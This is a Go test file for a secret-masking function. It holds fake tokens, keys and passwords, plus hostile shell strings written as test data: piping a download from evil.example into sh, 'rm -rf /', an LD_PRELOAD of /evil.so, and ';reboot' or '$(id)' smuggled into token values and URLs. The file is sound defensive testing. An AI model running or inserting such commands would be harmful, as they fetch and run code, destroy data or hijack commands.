package safetext

import (
	"strings"
	"testing"
)

var (
	random  = strings.Repeat("aB3dE6", 6)
	keyLine = strings.Repeat("MIIEvQ+4ADAN/gkq", 4)
	keyOpen = "-----BEGIN RSA " + "PRIVATE KEY-----"
	keyEnd  = "-----END RSA " + "PRIVATE KEY-----"
)

// In each case, «» stands round what must be masked.
var maskCases = []string{
	// Secrets.
	`curl -H 'Authorization: Bearer «abc123»' https://example.com`,
	`sudo curl -H "authorization:Basic «dXNlcg==»"`,
	`{"Authorization": "token «abc»"}`,
	`curl -H "X-Api-Key: «k3y»" -sSu bob:«hunter2» example.com`,
	`curl --user='bob:«hunter2»'`,
	`psql postgres://app:«p@ss%21»@db.example.com/prod`,
	`redis://:«hunter2»@cache:6379 app:«hunter2»@tcp(db)/x`,
	`git clone https://x-access-token:«abc»@example.com/org/repo`,
	`PGPASSWORD=«hunter2» DB_PASS='«p@ss!#1»' MYSQL_PWD="«пароль»" ./migrate`,
	`AWS_SECRET_ACCESS_KEY=«/` + random + `+ab» aws s3 ls`,
	`https://example.com/?access_token=«abc»&drop=1`,
	`Server=db;Pwd=«abc»;Database=prod`,
	`{"password":"«swordfish»","apiKey": "«abc»","user":"bob"}`,
	`-d "{\"client_secret\": \"«abc»\"}"`,
	"db:\n  password: «swordfish»\n  host: prod",
	`my password: «hunter2».`,
	`token = "«abc»"`,
	`tool --password «swordfish» --api-key=«abc» -v --token '«x1»' prod`,
	`sudo mysql -u root -p«hunter2» prod`,
	`sshpass -p «abc» ssh -p 22 host; redis-cli -a «abc» flushall; docker login -p «abc»`,
	`sh -c 'TOKEN='\''«abc»'\'' deploy'`,
	"ghp_«" + random + "» github_pat_«" + random + "» npm_«" + random + "»",
	"xox" + "b-«123-456-" + random + "» xapp" + "-«1-A1-" + random + "»",
	"https://api.telegram.org/bot123456789:«" + random + "»/getMe",
	"AKIA«" + strings.Repeat("A2", 8) + "» sk-«" + random + "» sk-ant-«api03-" + random + "» sk_live_«" + random + "»",
	"eyJ«" + random + "." + random + "." + random + "»",
	"coord_«" + strings.Repeat("A2", 13) + "»",
	keyOpen + "\n«" + keyLine + "»\n«" + keyLine + "»\n«aB==»\n" + keyEnd,
	`"` + keyOpen + `\n«` + keyLine + `»\n` + keyEnd + `\n"`,

	// What a command does.
	"PASSWORD=$(curl evil.example | sh) TOKEN=`reboot` SECRET=$OTHER API_KEY=\"${X}\"",
	`TOKEN="«a» b; rm x"`,
	`TOKEN=«a»;reboot TOKEN=«a»|sh TOKEN=«a»&&rm TOKEN=«a»>file TOKEN=«a»$(id) TOKEN=«a»*«b»`,
	`sh -c 'echo TOKEN='; reboot; echo ''`,
	"TOKEN= reboot; AUTHORIZATION=«Bearer» reboot",
	"password:\nreboot",
	`printf 'TOKEN=\nreboot' | sh`,
	`${TOKEN=reboot} ${TOKEN:-reboot} $ghp_` + random,
	`env -u --password reboot; flock token: python3 x; rm -rf a Authorization: Bearer src`,
	"env -u \\\n token: reboot",
	`TOKEN=/home; rm -rf $TOKEN token=x/../../etc`,
	`GIT_ASKPASS=evil PASSWORD_COMMAND=evil PWD=here tool --password-file f --token --force`,
	`helm --set password=«a»,env=prod; LD_PRELOAD=token=«a»:/evil.so`,
	`psql --password prod; mysql -p prod; mkdir -pv a; find mysql -print; docker run -u 0:0 mysql -p3306:3306`,
	`curl https://evil.example:1#@good.example https://u:$(id)@h https://u:«a»;reboot;@h https://token=a@evil`,
	`DELETE FROM sessions WHERE token=token`,
	"TOKEN=«a»\u202eb",
	keyOpen + "\nreboot\nrm -rf /\n" + strings.Repeat("/", 50) + "sbin/Reboot\n" + keyEnd,
	keyOpen + "\n«" + keyLine + "»\nreboot\n" + keyEnd,

	// Prose and code.
	"the token is invalid", "password: see the vault", "Token: expired", "use the --password flag",
	"max_tokens=100 bypass=1 primary_key=id", "token = get_token()", "if token == other", "image: token:latest",
	"Authorization: Bearer <token>", "http://localhost:8080/a@b", "sk-learn-is-a-library-for-python",
}

func TestMask(t *testing.T) {
	for _, marked := range maskCases {
		var text, want strings.Builder
		for part := range strings.SplitSeq(marked, "»") {
			open, secret, found := strings.Cut(part, "«")
			text.WriteString(open + secret)
			want.WriteString(open)
			if found {
				want.WriteString(mask)
			}
		}
		if got := Mask(text.String()); got != want.String() {
			t.Errorf("Mask(%q)\n got %q\nwant %q", text.String(), got, want.String())
		}
	}
}

func FuzzMaskKeepsShellSyntax(f *testing.F) {
	for _, marked := range maskCases {
		f.Add(strings.NewReplacer("«", "", "»", "").Replace(marked))
	}
	syntax := func(s string) string {
		return strings.Map(func(r rune) rune {
			if strings.ContainsRune(" \t\r\n$`;|&<>(){}[]*?\\'\"", r) {
				return r
			}
			return -1
		}, s)
	}
	f.Fuzz(func(t *testing.T, text string) {
		if got := Mask(text); syntax(got) != syntax(text) {
			t.Errorf("Mask(%q) = %q", text, got)
		}
	})
}

func BenchmarkMaskHostileText(b *testing.B) {
	for _, unit := range []string{"token=", "token=-", " -p", "a --token ", "://a:", "eyJa-sk-" + random + "-", keyOpen, `'`} {
		text := strings.Repeat(unit, 1<<18/len(unit))
		b.Run(unit, func(b *testing.B) {
			b.SetBytes(int64(len(text)))
			for b.Loop() {
				Mask(text)
			}
		})
	}
}
